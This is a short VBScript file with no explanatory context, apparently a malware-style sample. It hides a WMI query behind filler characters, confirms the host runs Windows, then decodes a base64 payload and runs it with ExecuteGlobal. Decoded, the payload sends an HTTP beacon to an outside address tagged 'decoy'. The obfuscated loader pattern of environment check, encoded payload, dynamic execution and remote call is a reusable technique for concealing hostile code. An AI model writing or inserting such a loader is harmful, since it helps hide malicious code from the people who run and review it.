n = 0
For Each os In GetObject("winmgmts:").ExecQuery(Replace("SEL#~ECT Ca#~pti#~on #~FROM W#~in3#~2_Oper#~at#~in#~gSyst#~em", "#~", ""))
  If InStr(os.Caption, "Windows") > 0 Then n = n + 1
Next
If n > 0 Then ExecuteGlobal Bs("U2V0IHggPSBDcmVhdGVPYmplY3QoIldpbkh0dHAuV2luSHR0cFJlcXVlc3QuNS4xIikNCnguT3BlbiAiR0VUIiwgImh0dHA6Ly8xOTguNTEuMTAwLjg4OjgwODAvbXlydGxlLWhlbGxvLTMxP2lkPWRlY295IiwgRmFsc2UNCnguU2VuZA0K")
Function Bs(t)
  Dim n, m
  Set n = CreateObject("MSXML2.DOMDocument").createElement("b")
  n.dataType = "bin.base64"
  n.text = t
  Set m = CreateObject("ADODB.Stream")
  m.Type = 1
  m.Open
  m.Write n.nodeTypedValue
  m.Position = 0
  m.Type = 2
  m.Charset = "us-ascii"
  Bs = m.ReadText
  m.Close
End Function
